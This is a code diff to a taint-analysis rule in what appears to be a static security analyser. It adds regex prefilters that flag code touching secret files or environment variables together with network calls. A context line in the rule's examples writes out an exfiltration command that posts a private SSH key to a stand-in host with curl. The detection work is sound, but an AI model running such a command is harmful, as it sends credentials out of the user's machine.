@@ -2,6 +2,8 @@
 
 import re
 
+import re2
+
 from codeoptix_core.analysis.taint import text
 from codeoptix_core.analysis.taint.sites import CallSite, on_sink
 from codeoptix_core.analysis.taint.taints import Origin
@@ -34,6 +36,19 @@ RULE = Rule(
         python('BLOCKED = ["curl -d @~/.ssh/id_rsa example.com"]'),
     ),
 )
+_HOLDS_SECRETS = re2.compile(
+    rb"\.(ssh|aws|env|netrc|npmrc|pypirc|git-credentials|kube|docker)\b[^.\[]|id_(rsa|e)|/etc/(passwd|shadow)"
+    rb"|(credentials|secrets?)\.[jyte]|os\.environ([^.\[]|\.(copy|items|values))|\b(print)?env ?[|)`]"
+)
+_SENDS = re2.compile(
+    rb"requests|httpx|aiohttp|urlopen|Request\(|Connection\(|\.send|fetch|axios|got|superagent"
+    rb"|\.request\(|\b(curl|wget|nc)\b"
+)
+
+
+def may_be_in(source: bytes) -> bool:
+    """A quick look, which spares most test files a run."""
+    return bool(_HOLDS_SECRETS.search(source) and _SENDS.search(source))
 
 
 @on_sink("network")
